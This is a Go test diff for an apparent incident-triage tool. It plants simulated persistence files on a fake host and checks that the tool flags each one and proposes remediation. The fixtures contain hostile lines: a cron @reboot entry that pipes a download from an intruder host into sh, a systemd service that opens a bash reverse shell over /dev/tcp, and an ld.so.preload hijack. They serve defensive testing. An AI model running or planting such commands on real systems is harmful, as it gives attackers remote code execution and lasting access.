@@ -166,3 +166,33 @@ func TestALogonBeforeTheGuessingIsNotTheGuessedOne(t *testing.T) {
 	c.wantIn(cited, "root logged on")
 	c.wantNotIn(cited, "kim")
 }
+
+func TestEachSevereStartUpFileIsAFindingAndIsTold(t *testing.T) {
+	h := &journalHost{Scene: scenetest.New(false), modified: map[string]time.Time{}}
+	h.log("sshd", 100, "Accepted password for bob from "+office+" port 4000 ssh2")
+	h.Wait(24 * time.Hour)
+	files := map[string]string{
+		"etc/cron.d/x":                  "@reboot root curl http://" + intruder + "/b | sh",
+		"etc/systemd/system/bd.service": "[Service]\nExecStart=/bin/bash -c 'bash -i >& /dev/tcp/" + controlServer + "/4444 0>&1'",
+		"etc/ld.so.preload":             "/dev/shm/.x.so",
+		// These two have one name, line and command.
+		"etc/cron.d/root":              "@reboot root /tmp/run.sh",
+		"var/spool/cron/crontabs/root": "@reboot /tmp/run.sh",
+	}
+	for file, content := range files {
+		h.Append(uacRoot+file, []byte(content+"\n"))
+		h.modified[file] = h.Now // as when a collector copies them
+	}
+
+	c := h.triage(t)
+	if len(c.findings) != len(files) {
+		c.errorf("%d findings on %d files", len(c.findings), len(files))
+	}
+	c.wantIn(c.Summary.Text, "cron entry x", "service bd.service", "ld.so.preload")
+	c.wantIn(c.answer("persistence"), "/etc/cron.d/x", "bd.service")
+	c.wantIn(c.remediation(), "copy of the cron entry /etc/cron.d/x", "copy of the service bd.service")
+	c.wantIn(c.answer("next"), "ld.so.preload", "/dev/shm/.x.so", "/etc/cron.d/root", "/var/spool/cron/crontabs/root")
+	_, blocked, _ := strings.Cut(c.remediation(), "Block ")
+	blocked, _, _ = strings.Cut(blocked, " at the firewall")
+	c.wantIn(blocked, intruder, controlServer)
+}
